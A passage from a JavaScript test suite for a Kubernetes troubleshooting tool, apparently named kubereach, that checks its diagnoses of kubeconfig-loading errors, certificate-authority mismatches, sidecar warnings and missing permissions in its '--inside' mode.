  assert.equal(workloads[0].notChecked.length, 1);
});

scenario(
  'client-fault/kubeconfig-loader',
  'the pod has its token, and the program looks for a file',
  /Its token is mounted/,
  () =>
    inspectApp({
      ...CRASHING,
      log: written(
        'kubernetes.config.config_exception.ConfigException: Invalid kube-config file. No configuration found.',
      ),
    }),
  ({ fix, confidence }) => {
    assert.equal(confidence, 'likely');
    assert.match(fix.join('\n'), /load_incluster_config\(\)[\s\S]*kubereach inspect pod\/web --inside/);
  },
);

test("an unknown authority is the program's fault only where the pod's CA is right, and has not changed", async () => {
  const app = { ...logging(UNKNOWN_CA, 0), state: startedSoon() };
  assertCause(
    await inspectApp(app, bundle(server.ca.cert)),
    'client-fault/server-override',
    /did sign the apiserver's certificate/,
  );
  for (const started of [app, logging(UNKNOWN_CA, 0)])
    assertCause(await inspectApp(started, bundle(NEW_CA)), 'ca-mismatch', /app logged/);
  assertCause(
    await inspectApp(logging(UNKNOWN_CA, 0), bundle(server.ca.cert)),
    'ca-replaced',
    /changed at .*, after app had started/,
  );
});

test("the sidecar's warning comes first where the log bears it out, and --inside then attaches nothing", async () => {
  const space = await given();
  const lines = [
    { level: 'info', server: server.url },
    { level: 'warn', warning: 'ca-replaced', evidence: ['At the start, the bundle held another.'] },
  ];
  const spec = podSpec(
    {},
    { initContainers: [{ name: 'kubereach', image: 'kubereach:1', restartPolicy: 'Always' }] },
  );
  await kubelet.run(space.name, pod('web', spec), {
    app: logging(UNKNOWN_CA, 0),
    kubereach: logging(lines.map((line) => JSON.stringify(line)).join('\n'), 60),
  });
  const report = await space.inspect('web', '--inside');
  assertCause(report, 'ca-replaced', /the bundle held another\.\napp logged/);
  assert.deepEqual(report.warnings, []);
  assert.doesNotMatch(
    await server.kubectl(['get', 'pod/web', '-n', space.name, '-o', 'json']),
    /ephemeralContainers/,
  );
});

test('--inside says what it lacks: an image, a pod or a right', async () => {
  const usage = await kubereach(['inspect', 'web', '-n', small.name, '--inside'], ADMIN);
  assert.deepEqual([usage.code, /give --image, or set KUBEREACH_IMAGE/.test(usage.stderr)], [2, true]);
  const reader = await allowedTo('reader', ['*']);
  for (const [args, why] of [
    [['deploy/idle'], /needs a pod/],
    [['web', ...withoutLogs], /may not read pods\/log, so nothing was run/],
    [['web', ...reader], /^you may not patch pods\/ephemeralcontainers.* you may not create jobs/],
  ]) {
    const report = await small.inspect(...args, '--inside', '--image', 'kubereach:1');
    assert.equal(report.exit, 3);
    assert.match(report.warnings[0].evidence[0], why);
  }
});
